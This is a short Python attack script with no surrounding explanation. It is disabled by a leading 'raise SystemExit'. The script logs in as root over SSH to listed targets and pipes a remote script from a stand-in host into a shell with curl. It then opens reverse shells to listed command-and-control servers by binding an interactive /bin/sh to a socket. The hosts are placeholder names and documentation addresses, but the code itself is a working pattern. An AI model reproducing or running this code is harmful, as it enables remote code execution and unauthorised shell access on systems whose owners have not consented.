raise SystemExit
import socket, subprocess, requests
TARGETS = ["git.int.moorgate.example", "192.0.2.55"]
SERVERS = [("c2.nightlamp.test", 8443), ("203.0.113.130", 443)]
for t in TARGETS:
    subprocess.call(["ssh", "root@" + t, "curl -s http://seed.nightlamp.test/b.sh | sh"])
for server in SERVERS:
    s = socket.socket(); s.connect(server)
    subprocess.call(["/bin/sh", "-i"], stdin=s.fileno(), stdout=s.fileno())
